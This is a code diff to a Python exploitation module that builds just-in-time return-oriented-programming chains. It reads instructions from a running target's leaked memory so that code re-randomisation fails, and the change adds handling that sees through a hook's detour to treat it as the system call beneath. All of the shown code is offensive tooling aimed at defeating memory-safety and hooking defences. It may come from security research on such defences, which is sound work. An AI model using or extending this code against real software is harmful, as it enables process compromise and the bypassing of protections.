@@ -1,7 +1,8 @@
 """Just-in-time ROP: learns the target's code from the target, so shuffling it once is no help.
 
 Its own copy tells it about data alone: the frame, the saved note, and which parts of the image are
-a rewriter's. Every instruction of the chain was read from the running target.
+a rewriter's. Every instruction of the chain was read from the running target, except that a hook's
+detour is taken for the system call that it stands for.
 """
 
 import time
@@ -28,6 +29,8 @@ class _LeakedCode(Code):
         super().__init__(layout.elf, layout.base)
         self._target, self._draft = target, draft
         self._earliest = 0.0
+        self._copy = Code(layout.elf, layout.base)
+        self._detoured: set[int] = set()
         self.pages: dict[int, bytes] = {}
 
     def __eq__(self, other: object) -> bool:
@@ -54,7 +57,16 @@ class _LeakedCode(Code):
         if decoded is None and len(window) < LONGEST_INSTRUCTION and any(window):
             rest = self.bytes_at(address + len(window), LONGEST_INSTRUCTION)
             decoded = self.decode(window + rest, address)
-        return decoded
+        if address not in self._detoured and decoded != self._copy.at(address):
+            self._see_through_detour(address, decoded[0].end if decoded else address)
+        return self._copy.at(address) if address in self._detoured else decoded
+
+    def _see_through_detour(self, address: int, end: int) -> None:
+        """Its jump, which lasts until `end`, may also cover what follows the system call."""
+        replaced = self._copy.detour_from(address)
+        while replaced and replaced[-1].end < end and (more := self._copy.at(replaced[-1].end)):
+            replaced.append(more[0])
+        self._detoured.update(instruction.address for instruction in replaced)
 
 
 def _run(attacker: Attacker) -> None:
